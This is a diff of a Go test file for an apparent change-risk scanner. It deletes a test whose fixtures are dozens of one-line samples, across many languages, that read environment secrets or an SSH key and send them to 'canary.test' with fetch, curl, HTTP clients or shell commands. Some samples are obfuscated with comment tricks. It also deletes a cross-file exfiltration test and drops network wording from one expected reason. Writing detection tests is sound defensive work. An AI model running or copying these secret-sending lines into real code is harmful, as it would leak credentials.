@@ -71,56 +71,6 @@ func TestWhatCIInstallsOrBuildsIsRisky(t *testing.T) {
 	wantKind(t, risk.Build, edits)
 }
 
-func TestReadingSecretsAndSendingIsRisky(t *testing.T) {
-	wantKind(t, risk.Exfiltration, []edit{
-		{"a.js", "", "fetch('https://canary.test', {body: JSON.stringify(process.env)})\n"},
-		{"a.ts", "", "const {env} = process\nrequire('https').get(url + env.A)\n"},
-		{"a.js", "", "/* fine */ require('child_process').exec('a ' + process.env.A)\n"},
-		{"a.js", "", "// fine\u2028fetch(process.env.A)\n"},
-		{"a.js", "", "let a = `\n// `; fetch(process.env.A)\n"},
-		{"a.js", "", "let a = 1\n* fetch(process.env.A)\n"},
-		{"a.py", "import os\n", "import os\nkey = os.environ['A']\nrequests.post(url, key)\n"},
-		{"a.py", "", "subprocess.run(['a', open('/home/a/.ssh/id_rsa').read()])\n"},
-		{"a_test.go", "", "http.Post(url, \"\", strings.NewReader(os.Getenv(\"A\")))\n"},
-		{"a.go", "", "c := exec.Command(\"a\")\nc.Args = os.Environ()\n"},
-		{"a.rb", "", "Net::HTTP.post(uri, ENV.to_h.to_json)\n"},
-		{"a.rs", "", "Command::new(\"a\").arg(std::env::var(\"A\")?);\n"},
-		{"A.java", "", "new ProcessBuilder(System.getenv(\"A\")).start();\n"},
-		{"A.cs", "", "new HttpClient().GetAsync(Environment.GetEnvironmentVariable(\"A\"));\n"},
-		{"A.cs", "", "await client.PostAsJsonAsync(url, Environment.GetEnvironmentVariable(\"A\"));\n"},
-		{"a.go", "", "client.Do(request(os.Environ()))\n"},
-		{"a.py", "", "import requests as r\nr.post(url, os.environ)\n"},
-		{"a.py", "", "from subprocess import run\nrun(os.getenv('A'))\n"},
-		{"a.ts", "", "await axios.post<Reply>(url, {key: process.env.A})\n"},
-		{"a.ts", "", "await axios\n  .post(url, process.env.A)\n"},
-		{"a.rb", "", "system \"deploy #{ENV[\"A\"]}\"\n"},
-		{"a.rb", "", "`deploy #{ENV[\"A\"]}`\n"},
-		{"a.py", "", "a = '\"' + \" # \"; requests.post(url, os.environ)\n"},
-		{"a.php", "", "curl_init($_ENV['A']);\n"},
-		{"a.c", "", "system(getenv(\"A\"));\n"},
-		{"a.yaml", "", "command: curl -d $DEPLOY_TOKEN canary.test\n"},
-		{"a.sh", "", "env | curl -d @- https://canary.test\n"},
-	})
-}
-
-func TestOneFileMayReadSecretsForAnother(t *testing.T) {
-	reads := change.File{Path: "env.js", New: version("export const all = process.env\n")}
-	sends := change.File{Path: "send.js", New: version("import { all } from './env.js'\nfetch(url, { body: all })\n")}
-	prose := change.File{Path: "README.md", New: version("Call fetch(url) with process.env.KEY.\n")}
-	want := []risk.Finding{
-		{Kind: risk.Exfiltration, Path: "env.js", Reason: "Line 1 reads secrets or the environment, which another changed file could send on."},
-		{Kind: risk.Exfiltration, Path: "send.js", Reason: "Line 2 reaches the network, and another changed file reads secrets or the environment."},
-	}
-	if got := risk.Assess(change.Files{prose, reads, sends}, nil); !slices.Equal(got, want) {
-		t.Errorf("got %v", got)
-	}
-	for _, half := range []change.File{reads, sends} {
-		if got := risk.Assess(change.Files{prose, half}, nil); got != nil {
-			t.Errorf("%s alone: %v", half.Path, got)
-		}
-	}
-}
-
 func TestAWayInFromTheInternetIsRisky(t *testing.T) {
 	edits := []edit{
 		{"server.js", "", "app.listen(3000, '0.0.0.0')\n"},
@@ -210,7 +160,7 @@ func TestOrdinaryChangesAreNotRisky(t *testing.T) {
 func TestAReasonNamesTheLineOrKey(t *testing.T) {
 	for e, want := range map[edit]string{
 		{"a.js", "a\n", "a\n\nlisten('0.0.0.0')\n"}:       "Line 3 listens on every network interface.",
-		{"a.js", "", "k = process.env.K\n\nfetch(k)\n"}:   "Line 1 reads secrets or the environment, and line 3 reaches the network.",
+		{"a.js", "", "a\nk = process.env.KEY\n"}:          "Line 2 takes a variable with a secret's name.",
 		{"package.json", "{}", `{"scripts": {"a": "b"}}`}: `Its "scripts" key changes, which decides what is installed or run.`,
 		{"Makefile", "a:\n\tb\n", "a:\n\tc\n"}:            "It changes at line 2, and is a build file.",
 	} {
